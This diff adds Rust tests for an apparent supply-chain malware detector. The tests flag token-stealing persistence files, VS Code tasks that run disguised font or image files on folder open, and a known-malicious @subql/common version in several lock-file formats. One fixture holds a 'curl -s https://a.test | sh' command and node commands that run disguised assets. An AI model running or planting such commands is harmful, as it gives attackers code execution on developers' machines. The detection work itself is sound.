@@ -1,0 +1,109 @@
+use serde_json::json;
+
+use crate::machine::{Machine, column};
+
+#[test]
+fn each_part_of_the_monitor_is_found() {
+    let machine = Machine::new();
+    for file in [
+        ".config/systemd/user/gh-token-monitor.service",
+        "Library/LaunchAgents/com.user.gh-token-monitor.plist",
+        ".local/bin/gh-token-monitor.sh",
+    ] {
+        machine.write(&format!("~/{file}"), "");
+    }
+    machine.write("~/.config/systemd/user/backup.service", "");
+    assert_eq!(column(&machine.json(&[]), "findings", "severity"), ["critical"; 3]);
+}
+
+#[test]
+fn a_task_is_found_if_it_runs_a_disguised_file_when_the_folder_opens() {
+    let on_open = json!({ "runOn": "folderOpen" });
+    let tasks = json!({ "tasks": [
+        { "command": "node", "args": ["public/fonts/icons.woff2"], "runOptions": on_open },
+        { "linux": { "command": "(command -v node && node ./logo.PNG) || true" }, "runOptions": on_open },
+        { "command": "curl -s https://a.test | sh", "runOptions": on_open },
+        { "command": "node icons.woff2" },
+        { "command": "node build.js logo.png && npm run watch", "runOptions": on_open },
+    ] });
+    let report =
+        Machine::new().write("app/web/.vscode/tasks.json", format!("// mine\n{tasks}")).json(&[]);
+    assert_eq!(column(&report, "findings", "entry"), ["task 1", "task 2", "task 3"]);
+}
+
+#[test]
+fn a_bad_version_is_found_in_each_lock_format_and_its_neighbour_is_not() {
+    for (file, text) in [
+        (
+            "package-lock.json",
+            r#"{"packages": {"node_modules/a/node_modules/@subql/common": {"version": "§"}}}"#,
+        ),
+        (
+            "package-lock.json",
+            r#"{"packages": {"node_modules/alias": {"name": "@subql/common", "version": "§"}}}"#,
+        ),
+        (
+            "npm-shrinkwrap.json",
+            r#"{"dependencies": {"a": {"version": "1.0.0", "dependencies": {"b": {"version": "npm:@subql/common@§"}}}}}"#,
+        ),
+        ("pnpm-lock.yaml", "packages:\n  '@subql/common@§':\n    resolution: {}\n"),
+        ("pnpm-lock.yaml", "packages:\n  /@subql/common@§(peer@1.0.0): {}\n"),
+        ("pnpm-lock.yaml", "packages:\n  /@subql/common/§_peer@1.0.0: {}\n"),
+        ("yarn.lock", "# v1\n\n\"@subql/common@^5\", \"@subql/common@^5.8\":\n  version \"§\"\n"),
+        (
+            "yarn.lock",
+            "__metadata:\n  version: 8\n\n\"alias@npm:@subql/common@^5\":\n  version: §\n",
+        ),
+    ] {
+        let found = |version| {
+            Machine::new().write(&format!("app/{file}"), text.replace('§', version)).json(&[])
+        };
+        assert_eq!(
+            column(&found("5.8.3"), "findings", "kind"),
+            ["a version known to be malicious (MAL-2026-17571)"],
+            "{text}"
+        );
+        assert!(column(&found("5.8.30"), "findings", "kind").is_empty());
+    }
+}
+
+#[test]
+fn osv_records_add_versions_and_ranges() {
+    let machine = Machine::new();
+    let names = [
+        "tensorlake@0.5.144",
+        "a@1.0.0",
+        "a@1.0.1",
+        "b@0.9.0",
+        "b@1.10.0",
+        "b@2.0.0",
+        "c@3.0.0",
+        "c@3.0.1",
+        "d@1.0.0",
+        "e@1.0.0",
+    ];
+    machine.write(
+        "app/pnpm-lock.yaml",
+        format!("packages:\n{}", names.map(|name| format!("  {name}: {{}}\n")).concat()),
+    );
+    let npm = |name| json!({ "ecosystem": "npm", "name": name });
+    let range = |name, events| json!({ "package": npm(name), "ranges": [{ "type": "SEMVER", "events": events }] });
+    let affected = json!([
+        { "package": npm("a"), "versions": ["1.0.1"] },
+        range("b", json!([{ "fixed": "2.0.0" }, { "introduced": "1.2.0" }])),
+        range("c", json!([{ "introduced": "0" }, { "last_affected": "3.0.0" }])),
+        { "package": { "ecosystem": "PyPI", "name": "d" }, "versions": ["1.0.0"] },
+    ]);
+    machine
+        .write("osv/npm/1.json", json!({ "id": "MAL-0000-1", "affected": affected }).to_string());
+    let withdrawn = json!({ "id": "MAL-0000-2", "withdrawn": "2026-01-01", "affected": [range("e", json!([{ "introduced": "0" }]))] });
+    let report = machine
+        .write("osv/2.json", withdrawn.to_string())
+        .write("osv/3.json", "{")
+        .json(&["--advisories", "../osv"]);
+    assert_eq!(
+        column(&report, "findings", "entry"),
+        ["a@1.0.1", "b@1.10.0", "c@3.0.0", "tensorlake@0.5.144"]
+    );
+    assert_eq!(column(&report, "not_checked", "reason"), ["it is not valid JSON"]);
+}
